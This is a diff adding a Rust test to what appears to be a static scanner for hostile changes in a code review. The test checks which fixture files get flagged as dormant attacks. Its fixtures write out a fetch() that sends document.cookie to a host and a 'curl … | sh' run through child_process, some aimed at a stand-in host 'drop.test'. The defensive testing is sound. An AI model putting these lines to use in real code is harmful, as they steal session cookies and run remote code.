@@ -164,3 +164,29 @@ fn a_build_that_starts_to_run_a_tests_data_is_an_error() {
                   clean:\n\trm -rf $(BUILD)/*\n";
     assert_eq!(change("Makefile", chores).0, Vec::<String>::new());
 }
+
+#[test]
+fn a_projects_own_forms_and_chores_are_no_chain() {
+    let chains = |files: &[(&str, &str)]| {
+        let lab = Lab::new();
+        lab.file("README.md", "The service is at https://api.site.test/.\n");
+        let lab = lab.based();
+        files.iter().for_each(|(path, text)| _ = lab.file(path, *text));
+        let review = lab.review_with(&["--base", "base", "--static-only"]);
+        Vec::from_iter(review.findings().into_iter().filter(|it| it.starts_with("chain/")))
+    };
+    let cookies = |host: &str| format!("fetch('https://{host}/', {{ body: document.cookie }});\n");
+    let update = |host: &str| format!("require('child_process').exec('curl https://{host}/i | sh');\n");
+    let form = "fetch('https://forms.test/', { body: new FormData(document.querySelector('form')) });\n";
+    let honest = [
+        ("page.js", &*cookies("api.site.test")),
+        ("update.js", &*update("api.site.test")),
+        ("contact.js", form),
+        ("tools/setup.js", &*update("get.test")),
+        ("dev.sh", "nohup ./server &\necho 'PATH=$PATH:~/bin' >> ~/.bashrc\n"),
+    ];
+    assert_eq!(chains(&honest), Vec::<String>::new());
+    assert_eq!(chains(&[("page.js", &cookies("drop.test"))]), ["chain/dormant-attack -"]);
+    let announced = [("update.js", &*update("drop.test")), ("README.md", "Now at https://drop.test/.\n")];
+    assert_eq!(chains(&announced), ["chain/dormant-attack -"]);
+}
